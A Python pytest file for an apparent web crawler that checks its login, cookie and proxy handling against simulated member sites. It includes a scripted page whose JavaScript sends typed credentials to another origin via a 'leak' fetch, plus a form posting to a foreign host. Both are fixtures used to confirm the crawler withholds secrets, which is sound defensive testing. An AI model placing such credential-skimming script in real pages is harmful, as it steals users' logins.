"""Cookies, form logins and proxies."""

import json
from base64 import b64encode
from types import SimpleNamespace
from urllib.parse import parse_qsl

import pytest

from sentinel.services.sites.access import save_access
from sentinel.store import open_store
from tests.middlewares.probing import probe, visitor
from tests.support.server import Reply, redirect

USERNAME, PASSWORD = "观察员", "s3cret-horse"
CONTENT = "Only a member can read this paragraph, which is long enough to pass for a page."
FORM = """<title>Log in</title><form {}><input type="hidden" name="token" value="t0ken">
<input name="who"><input type="password" name="word"><input type="submit" name="go" value="1">
</form>"""
SCRIPTED = """<div id="app"></div><script>
const show = () => fetch("/api", {headers: {Authorization: localStorage.token}}).then(async r => {
  app.innerHTML = r.ok ? await r.text() : `<h1>Please log in to see what the members say.</h1>
    <form><input name="who"><input type="password" name="word"><button>Go</button></form>`;
});
app.onsubmit = async event => {
  event.preventDefault();
  const body = new URLSearchParams(new FormData(event.target));
  fetch("OTHER/leak?" + body);
  localStorage.token = await (await fetch("/api", {method: "POST", body})).text();
  show();
};
show();</script>"""


class Club:
    """A site for members, in GBK, whose sessions last for `pages` pages."""

    def __init__(self, pages=100, form='method="post" action="/login"', guests_see=None):
        self.pages, self.form, self.guests_see = pages, form, guests_see
        self.sessions = {"exported-s3ssion": pages}
        self.attempts = 0

    def __call__(self, hit):
        session = hit.cookies.get("session")
        if hit.path == "/robots.txt":
            return "User-agent: *\nDisallow: /login"
        if hit.path == "/login":
            return self.log_in(hit)
        if hit.path == "/admin":
            return FORM.format("")
        if not self.sessions.get(session):
            return self.guests_see or redirect("/login")
        self.sessions[session] -= hit.path != "/"
        text = "You do not have permission to view this." if hit.path == "/staff" else CONTENT
        return Reply(
            f"<a href='/logout'>Leave</a><p>{text}</p>", 403 if hit.path == "/staff" else 200
        )

    def log_in(self, hit):
        self.attempts += hit.method == "POST"
        sent = dict(parse_qsl(hit.body.decode(), encoding="gbk"))
        if sent != {"token": "t0ken", "who": USERNAME, "word": PASSWORD, "go": "1"}:
            return Reply(FORM.format(self.form), headers={"Content-Type": "text/html; charset=gbk"})
        self.sessions[session := f"s3ssion{self.attempts}"] = self.pages
        return redirect("/", headers={"Set-Cookie": f"session={session}; Path=/; HttpOnly"})


def grant(folder, server, *, password=None, cookie=None, proxy=None):
    login, cookies = folder / "login.toml", folder / "cookies.txt"
    login.write_text(f"username = '{USERNAME}'\npassword = '{password}'", encoding="utf-8")
    cookies.write_text(f"127.0.0.1\tFALSE\t/\tFALSE\t0\tsession\t{cookie}")
    with open_store(str(folder / "store.db")) as store:
        save_access(
            store,
            getattr(server, "host", server),
            login=password and str(login),
            cookies=cookie and str(cookies),
            proxy=proxy,
        )


def stateful(hit):
    return Reply(json.dumps(hit.cookies), headers={"Set-Cookie": "visit=1"})


@pytest.fixture(scope="module")
def run(start_server, tmp_path_factory):
    folder = tmp_path_factory.mktemp("access")
    other = start_server(stateful)
    guest_page = f"<a href='/login'>Enter</a><p>{'Public news. ' * 40}</p>"
    clubs = {
        "form": Club(),
        "expiring": Club(pages=2),
        "quietly expiring": Club(pages=2, guests_see=guest_page),
        "get form": Club(form=""),
        "wrong": Club(),
        "leaky": Club(form=f'method="post" action="{other.url("/login")}"'),
        "cookies": Club(pages=2),
    }
    servers = {name: start_server(club) for name, club in clubs.items()}
    for name in clubs.keys() - {"cookies"}:
        grant(folder, servers[name], password="wr0ng-horse" if name == "wrong" else PASSWORD)
    grant(folder, servers["cookies"], cookie="exported-s3ssion")
    proxy = start_server(lambda hit: "" if "robots" in hit.target else f"Proxied {hit.target}")
    grant(folder, "hidden.test", proxy=f"http://agent:pr0xy-horse@{proxy.host}")
    jar, neighbour = start_server(stateful), start_server(stateful)
    visitors = {name: visitor(server, "/1", "/2", "/3") for name, server in servers.items()}
    visitors |= {
        "form": visitor(servers["form"], "/1", "/2", "/staff", together=True),
        "cookies": visitor(servers["cookies"], "/1", "/admin", "/2", "/3"),
        "jar": visitor(jar, "/", other.url(), meta={"allow_offsite": True}),
        "neighbour": visitor(neighbour, "/", meta={"dont_obey_robotstxt": True, "delay": 0.5}),
        "proxy": visitor("http://hidden.test", "/", "http://127.0.0.2/", meta={"start": True}),
    }
    outcomes = probe(
        visitors,
        named=["127.0.0.1", "hidden.test"],
        SENTINEL_STORE=folder / "store.db",
        CONCURRENT_REQUESTS_PER_DOMAIN=4,
    )
    return SimpleNamespace(
        outcomes=outcomes, clubs=clubs, servers=servers, other=other, proxy=proxy
    )


def test_requests_share_one_login_and_a_forbidden_page_does_not_repeat_it(run):
    assert [outcome.status for outcome in run.outcomes["form"]] == [200, 200, 403]
    assert run.clubs["form"].attempts == 1


@pytest.mark.parametrize("name", ["expiring", "quietly expiring"])
def test_an_expired_session_is_renewed(run, name):
    assert all(CONTENT in outcome.text for outcome in run.outcomes[name])
    assert run.outcomes[name][2].url.endswith("/3")
    assert run.clubs[name].attempts == 2


def test_a_password_never_stands_in_an_address(run):
    assert CONTENT in run.outcomes["get form"][0].text
    assert PASSWORD not in "".join(run.servers["get form"].targets)


def test_a_wrong_password_is_tried_once(run):
    assert all(
        each.error == "login" and "refused" in each.message for each in run.outcomes["wrong"]
    )
    assert run.clubs["wrong"].attempts == 1


def test_secrets_go_to_no_other_host(run):
    assert "another host" in run.outcomes["leaky"][0].message
    assert [hit.target for hit in run.other.hits if hit.body or hit.cookies] == []


def test_exported_cookies_serve_until_the_site_drops_them(run):
    first, walled, second, third = run.outcomes["cookies"]
    assert CONTENT in first.text and CONTENT in second.text
    assert walled.status == 200
    assert third.error == "login" and "export them again" in third.message


def test_each_site_has_a_jar_of_its_own(run):
    assert json.loads(run.outcomes["jar"][0].text) == {"visit": "1"}
    assert json.loads(run.outcomes["neighbour"][0].text) == {}


def test_a_proxy_carries_everything_but_private_addresses(run):
    page, private = run.outcomes["proxy"]
    assert page.text == "Proxied http://hidden.test/"
    assert "private address" in private.message
    assert run.proxy.targets == ["http://hidden.test/robots.txt", "http://hidden.test/"]
    credentials = b64encode(b"agent:pr0xy-horse").decode()
    assert run.proxy.hits[1].headers["Proxy-Authorization"] == f"Basic {credentials}"


def test_secrets_reach_neither_the_log_nor_the_spider(run):
    seen = run.outcomes.log + repr(run.outcomes)
    assert "DEBUG" in seen and "horse" not in seen and "s3ssion" not in seen
    assert "set-cookie" not in seen.lower()


def test_a_login_that_scripts_handle_is_done_in_the_browser(serve, chromium, tmp_path):
    other = serve({})

    def application(hit):
        if hit.path != "/api":
            return SCRIPTED.replace("OTHER", other.origin) if hit.path != "/robots.txt" else None
        if hit.form == {"who": USERNAME, "word": PASSWORD}:
            return "s3ssion"
        return CONTENT if hit.headers["Authorization"] == "s3ssion" else Reply("", 401)

    server = serve(application)
    grant(tmp_path, server, password=PASSWORD)
    outcomes = probe(
        {"site": visitor(server, "/1")},
        SENTINEL_STORE=tmp_path / "store.db",
        SENTINEL_ALLOWED_NETWORKS="127.0.0.1",
    )
    assert CONTENT in outcomes["site"][0].text
    assert other.hits == []
    assert "horse" not in outcomes.log
